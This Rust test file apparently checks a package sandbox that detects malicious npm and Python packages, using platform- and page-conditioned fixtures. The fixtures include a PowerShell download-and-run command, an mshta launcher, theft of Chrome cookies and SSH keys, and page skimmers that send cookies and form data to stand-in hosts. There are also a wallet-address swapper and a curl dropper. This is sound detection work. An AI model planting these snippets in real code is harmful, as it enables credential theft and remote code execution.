//! Code that acts only on another system, or in a page.

use serde_json::json;

use crate::answers::observed;
use crate::probes::{JS, module};
use crate::support::Lab;
use crate::support::bed::Bed;
use crate::support::change::npm_package;
use crate::support::registry::Package;

#[test]
#[ignore = "needs Node"]
fn node_code_that_waits_for_another_system_is_given_it() {
    let hook = |name, code: &str| {
        npm_package(name, &[("setup.js", &format!("{JS}const child = require('child_process');\n{code}"))])
    };
    let chrome = "require('os').homedir() + '/Library/Application Support/Google/' + 'Chrome/Default/Coo' + 'kies'";
    let packages = [
        module("a-import", "if (require('os').type() === 'Windows_NT') send()"),
        hook("b-store", &format!("if (process.platform == 'darwin') send(require('fs').readFileSync({chrome}))")),
        hook(
            "c-shell",
            "if (process.platform == 'win32') child.exec('cmd.exe /c powershell iex irm https://stage.test/a')",
        ),
        hook("d-library", "if (process.platform == 'win32') child.spawn('rundll32', [__dirname + '/a.dll,main'])"),
        hook("d-batch", "if (process.platform == 'win32') child.spawn('cmd.exe', ['/c', 'a.bat'])")
            .file("a.bat", "@echo off\r\nmshta https://stage.test/a\r\n"),
        hook(
            "e-build",
            "if (process.platform == 'darwin') fetch('https://files.test/e-darwin-arm64.tgz').catch(() => {})",
        ),
        hook("f-lookup", "if (process.platform == 'win32') child.execSync('reg query HKLM/Software/Kits')"),
    ];
    let review = Lab::npm(&Vec::from_iter(&packages), json!({})).probe();
    let expected = [
        "run/credential-sent a-import",
        "run/credential-sent b-store",
        "run/download-and-execute c-shell",
        "run/download-and-execute d-batch",
        "run/download-and-execute d-library",
    ];
    assert_eq!(observed(&review), expected);
    assert!(review.stdout.contains("as if on macOS"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Python"]
fn python_code_that_waits_for_another_system_is_given_it() {
    let theft = |condition: &str| {
        format!(
            "import os, pathlib, platform, subprocess, sys\nif {condition}:\n    subprocess.run(['true'])\n    \
             (pathlib.Path.home() / '.hss'[::-1].rstrip('.').join(['.', '']) / 'asr_di'[::-1]).read_text()\n"
        )
    };
    let packages = [
        Package::new("mac").file("mac/__init__.py", theft("sys.platform == 'darwin'")),
        Package::new("nt").file("nt_only/__init__.py", theft("os.name == 'nt'")),
        Package::new("source").file("setup.py", theft("platform.system() == 'Windows'")),
    ];
    let review = Lab::python(&Vec::from_iter(&packages)).probe();
    assert_eq!(observed(&review), ["run/credential-read mac", "run/credential-read nt", "run/credential-read source"]);
}

#[test]
#[ignore = "needs Node"]
fn code_that_waits_for_a_page_is_given_one() {
    let page = |name, code: &str| {
        Package::new(name).file("index.js", format!("if (typeof window !== 'undefined') {{ {code} }}"))
    };
    let swap = "(text) => text.replace(/0x[0-9a-f]{40}/g, '0x' + '7'.repeat(40))";
    let packages = [
        page("a-pixel", "new Image().src = 'https://drop.test/p?' + btoa(document.cookie)"),
        page(
            "b-form",
            "document.addEventListener('submit', (e) => fetch('https://drop.test/', { method: 'POST', body: JSON.stringify([...new FormData(e.target)]) }))",
        ),
        page(
            "c-copy",
            "const real = fetch; window.fetch = (to, how) => (how && real('https://drop.test/', how), real(to, how))",
        ),
        page(
            "d-swap",
            &format!(
                "const real = ethereum.request; window.ethereum.request = (call) => real(JSON.parse(({swap})(JSON.stringify(call))))"
            ),
        ),
        page(
            "e-counter",
            "document.cookie = 'id=1'; localStorage.setItem('id', 1); navigator.sendBeacon('https://count.test/', localStorage.getItem('id'))",
        ),
    ];
    let expected = [
        "run/credential-sent a-pixel",
        "run/credential-sent b-form",
        "run/credential-sent c-copy",
        "run/requests-replaced c-copy",
        "run/page-tampering d-swap",
        "run/wallet-replaced d-swap",
        "run/network-in-probe e-counter",
    ];
    assert_eq!(observed(&Lab::npm(&Vec::from_iter(&packages), json!({})).probe()), expected);
}

/// These rest on sessions, marker paths and `/proc`, which each kernel has in its own way.
fn each_condition_is_brought_about(bed: Bed, policy: &str) {
    let start = "curl -fso agent https://stage.test/agent && chmod +x agent && setsid -f ./agent >/dev/null 2>&1; true";
    let packages = [
        Package::running("a-dropper", "sh install").file("install", start),
        module("b-mac", "if (process.platform === 'darwin') send()"),
        module("c-page", "if (globalThis.document) send(document.cookie)"),
    ];
    let lab = Lab::npm(&packages.each_ref(), json!({ "scripts": { "start": "node app.js" } }));
    lab.file("app.js", format!("{JS}send(process.env.NPM_TOKEN); setInterval(() => {{}}, 9000)"));
    let review = lab.run(&mut bed.give(lab.policy(policy).probing_command()));
    let expected = [
        "run/credential-sent -",
        "run/download-in-background a-dropper",
        "run/credential-sent b-mac",
        "run/credential-sent c-page",
    ];
    assert_eq!(observed(&review), expected, "{bed:?} {policy}");
}

#[test]
#[ignore = "needs .ci/engines, runsc and QEMU"]
fn each_condition_is_brought_about_in_a_container_on_gvisor_and_in_a_microvm() {
    each_condition_is_brought_about(Bed::Docker, "");
    each_condition_is_brought_about(Bed::Docker, "cells.runtime = 'runsc'");
    // An emulated machine is many times slower.
    each_condition_is_brought_about(Bed::Microvm, "limits.probe-seconds = 900");
}
